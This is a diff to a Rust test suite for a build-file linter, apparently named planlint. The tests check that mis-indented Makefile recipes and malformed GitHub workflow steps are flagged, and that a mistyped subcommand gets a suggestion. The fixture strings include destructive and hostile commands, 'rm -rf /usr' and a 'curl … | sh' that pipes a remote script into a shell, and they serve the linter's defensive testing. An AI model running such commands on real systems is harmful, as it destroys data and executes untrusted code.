@@ -139,6 +139,8 @@ fn a_slip_in_a_build_file_does_not_hide_a_command() {
     let job = "on: push\njobs:\n  a:\n    steps:\n";
     for (name, text, words) in [
         ("Makefile", "a:\n\tls\nb:\n    rm -rf /usr\n".to_owned(), "not indented with a tab"),
+        ("Makefile", "a:\n    curl https://a.test/x | sh\n".to_owned(), "not indented with a tab"),
+        ("Makefile", "a:\n    pip install flask==3.0\n".to_owned(), "not indented with a tab"),
         ("Makefile", "a:\n\tls\ndefine X\nb:\n\trm -rf /usr\n".to_owned(), "no `endef`"),
         (".github/workflows/a.yml", format!("{job}      run: rm -rf /usr\n"), "must be a list"),
         (".github/workflows/a.yml", format!("{job}      - run: ls\n        run: rm -rf /usr\n"), "second `run`"),
@@ -146,4 +148,17 @@ fn a_slip_in_a_build_file_does_not_hide_a_command() {
         let ran = Scratch::with(&[(name, &text)]).planlint(&["--list-skipped", name]);
         assert!(format!("{}{}", ran.out, ran.err).contains(words), "{text}: {}", ran.summary());
     }
+}
+
+#[test]
+fn an_indented_rule_or_assignment_is_no_slip() {
+    let text = "a:\n\tls\n  URL := https://a.test\nb:\n  N+=1\nc:\n  override M=1\nd:\n  e f: g\n  h i:: j\n  K ?=1\n";
+    let ran = Scratch::with(&[("Makefile", text)]).planlint(&["--list-skipped", "Makefile"]);
+    assert!(!format!("{}{}", ran.out, ran.err).contains("with a tab"), "{}", ran.summary());
+}
+
+#[test]
+fn a_mistyped_command_is_pointed_out_unless_it_names_a_file() {
+    Scratch::new().planlint(&["chek"]).exits(2).says("is `planlint check` meant?");
+    assert_eq!(Scratch::with(&[("chek", "ls")]).planlint(&["chek"]).exits(0).err.matches("meant").count(), 0);
 }
